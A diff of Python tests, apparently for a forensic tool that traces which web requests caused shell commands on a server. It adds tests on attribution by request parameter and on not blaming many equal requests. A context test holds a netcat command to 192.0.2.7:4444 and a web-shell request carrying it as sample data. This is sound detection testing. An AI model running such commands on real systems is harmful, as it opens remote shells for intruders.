@@ -64,6 +64,18 @@ def test_each_child_gets_its_own_request(graph, log, lines):
     assert entry_point(graph, "exe:/usr/bin/uname") == "203.0.113.7"
 
 
+def test_a_parameter_that_is_in_the_command_decides(graph, log, lines):
+    run_shell(log, 300, "grep -c 9104 /srv/shop/orders.csv")
+    graph.load(lines, access_log(request(0, ATTACKER, "GET /index.php?order=9104")), host="web1")
+    assert entry_point(graph, "exe:/usr/bin/grep") == ATTACKER
+
+
+def test_among_many_equal_requests_none_is_blamed(graph, log, lines):
+    run_shell(log, 300, "uname -a")
+    graph.load(lines, [request(0, f"198.51.100.{n}", "GET /index.php") for n in range(20)], host="web1")
+    assert not [cause for cause in graph.causes("exe:/usr/bin/uname") if cause.startswith("198.51.100.")]
+
+
 def test_a_request_that_timed_out_explains_a_shell_from_a_minute_before(graph, log, lines):
     run_shell(log, 300, "nc 192.0.2.7 4444")
     graph.load(lines, access_log(request(60, ATTACKER, "GET /x.php?c=nc+192.0.2.7+4444", 504)), host="web1")
